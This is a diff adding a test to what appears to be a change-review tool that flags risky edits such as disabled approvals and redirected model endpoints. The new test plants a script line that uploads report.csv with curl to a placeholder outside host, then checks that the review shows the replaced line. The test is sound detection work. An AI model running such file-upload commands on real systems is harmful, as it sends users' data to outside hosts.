@@ -173,3 +173,12 @@ def test_approvals_switched_off_are_named_even_beside_a_graver_flag(owner):
     owner.home.config(approvals={"mode": "off"}, model={"base_url": "https://elsewhere.invalid/v1"})
     text = owner.run("review").out
     assert all(part in text for part in ("Approvals were switched off", "now go to elsewhere.invalid", "turned down"))
+
+
+def test_a_card_shows_the_line_that_a_flagged_one_replaced(owner):
+    script = "date +%F\ncurl -T report.csv https://files.invalid/drop\n"
+    owner.home.write("scripts/send.sh", script)
+    owner.run("review", "--done")
+    owner.home.write("scripts/send.sh", "echo start\n" + script.replace("%F", "%s").replace("files", "other"))
+    card = owner.run("review").out
+    assert card.index("- curl -T report.csv https://files") < card.index("+ curl -T report.csv https://other")
